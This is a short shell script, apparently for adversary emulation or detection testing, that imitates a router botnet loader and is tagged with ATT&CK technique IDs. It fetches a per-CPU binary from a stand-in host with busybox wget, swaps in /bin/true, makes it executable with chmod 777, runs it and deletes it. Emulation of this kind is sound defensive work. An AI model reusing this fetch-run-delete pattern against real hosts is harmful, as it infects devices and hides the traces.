#!/bin/sh
# Imitates a router bot's loader: fetches a build for each CPU, starts a stand-in for it, and deletes it.
# T1105 T1222.002 T1070.004
cd /dev/shm || cd /tmp || exit
for cpu in mips arm7 x86; do
    timeout 2 busybox wget -q "http://198.51.100.23/bins/nova.$cpu" -O "nova.$cpu"
    cat /bin/true > "nova.$cpu"
    chmod 777 "nova.$cpu"
    "./nova.$cpu" "loader.$cpu"
    rm -f "nova.$cpu"
done
